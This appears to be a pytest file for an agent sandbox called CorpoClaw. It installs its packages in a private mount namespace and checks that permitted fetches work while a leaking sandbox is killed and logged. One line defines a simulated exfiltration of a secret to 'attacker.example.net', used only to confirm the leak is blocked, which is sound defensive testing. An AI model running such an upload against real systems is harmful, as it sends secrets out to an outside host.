# SPDX-License-Identifier: Apache-2.0
"""The packages of this build, and a private host to install them on."""

import json
import subprocess
from contextlib import contextmanager
from pathlib import Path

import pytest

from background import finish, go, sandbox
from rig import BUILD, SOURCE, errands
from rig.agent import KILLED
from rig.egress_cases import FETCH, FILES, SECRET, allow, upload
from rig.internet import GREETING

LEAK = upload("https://attacker.example.net")

# The system's folders become overlays, and the checkout and the build are not there at all.
SET_UP = """
for top in usr etc opt; do
    mkdir $top $top.work
    mount -t overlay -o lowerdir=/$top,upperdir=$PWD/$top,workdir=$PWD/$top.work private /$top
done
mkdir -p lib/dpkg/info lib/dpkg/updates
cp /var/lib/dpkg/status lib/dpkg
mount --bind lib /var/lib
for hidden in /run /var/log /var/cache "$@"; do mount -t tmpfs -o mode=755 private "$hidden"; done
mkdir -p /etc/cni /etc/containerd
for hidden in /etc/cni /etc/containerd /etc/dpkg/dpkg.cfg.d; do mount -t tmpfs private $hidden; done
echo ready
read end
"""


def make(machine, *parts):
    folder = machine.make_folder()
    options = ["--build", BUILD, "--output", folder, "--quick"]
    machine.run(SOURCE / "scripts/package", *options, *parts).check()
    return folder


@pytest.fixture(scope="session")
def deb(machine):
    return next(make(machine, "deb").glob("*.deb"))


@pytest.fixture(scope="session")
def image_layout(machine):
    return next(make(machine, "image").glob("*.oci"))


def unpack_image(machine, layout):
    def blob(entry):
        return layout / "blobs" / entry["digest"].replace(":", "/")

    [entry] = json.loads((layout / "index.json").read_text())["manifests"]
    [layer] = json.loads(blob(entry).read_text())["layers"]
    root = machine.make_folder()
    machine.run("tar", "-xf", blob(layer), "-C", root).check()
    return root


def next_release(machine, deb):
    """The same package as another build: a file name in its BPF objects differs."""
    folder = machine.make_folder()
    machine.run("dpkg-deb", "--raw-extract", deb, folder / "tree").check()
    errands.replace(folder / "tree/usr/bin/corpoclaw", b"bpf/reject.h", b"bpf/REJECT.h")
    machine.sh("sed -i '/^Version:/s/-1$/-2/' tree/DEBIAN/control", cwd=folder)
    machine.run("dpkg-deb", "-Znone", "--build", folder / "tree", folder / "next.deb").check()
    return folder / "next.deb"


class Host:
    """A mount namespace, in which `agent` finds no CorpoClaw but the one that a test installs."""

    def __init__(self, agent, pid):
        self.agent = agent
        self.root = Path(f"/proc/{pid}/root")
        self.enter = f'nsenter --mount=/proc/{pid}/ns/mnt --wdns="$PWD"'

    def run(self, *argv):
        argv = ["sh", "-c", f'exec {self.enter} "$@"', "sh", *argv]
        return self.agent.machine.run(*argv, cwd=self.agent.workspace, env=self.agent.env)

    def sh(self, script):
        return self.run("sh", "-ec", script).check().stdout

    def path(self, path):
        return self.root / str(path).lstrip("/")

    def use(self, program):
        """The agent's commands are then that program, in here."""
        launcher = self.agent.folder / "corpoclaw"
        errands.write(launcher, f'#!/bin/sh\nexec {self.enter} {program} "$@"\n'.encode(), 0o755)
        self.agent.machine.corpoclaw = launcher
        self.agent.env["PATH"] = self.agent.machine.environment()["PATH"].partition(":")[2]


@contextmanager
def private_host(agent):
    machine, built = agent.machine, agent.machine.corpoclaw
    hidden = [SOURCE] if BUILD.is_relative_to(SOURCE) else [BUILD, SOURCE]
    argv = ["unshare", "--mount", "--propagation=private", "sh", "-ec", SET_UP, "sh", *hidden]
    pipes = {"stdin": subprocess.PIPE, "stdout": subprocess.PIPE}
    with subprocess.Popen(argv, cwd=machine.make_folder(), **pipes) as holder:
        assert holder.stdout.readline() == b"ready\n"
        host = Host(agent, holder.pid)
        host.use("/usr/bin/corpoclaw")
        try:
            yield host
        finally:
            agent.cli("agent", "stop", "--end-pools")
            machine.corpoclaw = built


def check_main_job(agent, internet, options=()):
    """An allowed fetch, a killed leak, and a log that has both."""
    allowed = agent.run(allow(FILES), "sh", "-c", f"{FETCH} >fetched", options=options)
    leak = agent.run(allow(FILES), "sh", "-c", LEAK, options=options)

    assert allowed.status == 0, allowed
    assert agent.machine.read(agent.workspace / "fetched") == GREETING
    assert leak.status == KILLED, leak
    assert SECRET not in repr(internet.seen().requests)
    assert len(agent.events("kill")) == 1
    agent.cli("log", "verify").check()


@contextmanager
def sandboxes_that_lose_nothing(agent, internet):
    """One honest and one leaking sandbox, which fetch before the block, when told, and after it."""

    def fetch():
        for run in honest, leaking:
            go(run)
            assert run.stdout.readline() == GREETING

    before, again = f"{FETCH} >before", f"{FETCH}; read go; {FETCH} >after"
    kills = len(agent.events("kill"))
    with (
        sandbox(agent, allow(FILES), before=before, then=again) as honest,
        sandbox(agent, allow(FILES), before=before, then=f"{again}; >kept; {LEAK}") as leaking,
    ):
        ids = [event["sandbox"] for event in agent.events("start")[-2:]]
        yield fetch
        assert finish(honest)[0] == 0
        assert finish(leaking)[0] == KILLED

    for name in "before", "after":
        assert agent.machine.read(agent.workspace / name) == GREETING
    assert not agent.machine.exists(agent.workspace / "kept")
    assert "kept" in agent.cli("workspace", "diff", ids[1]).stdout
    assert SECRET not in repr(internet.seen().requests)
    events = agent.events()
    opened = [e["sandbox"] for e in events if e["type"] == "connection" and e["state"] == "open"]
    assert [opened.count(name) for name in ids] == [3, 3]
    assert [e["sandbox"] for e in events if e["type"] == "kill"][kills:] == ids[1:]
    assert not [event for event in events if event["type"] == "loss"]
    agent.cli("log", "verify").check()
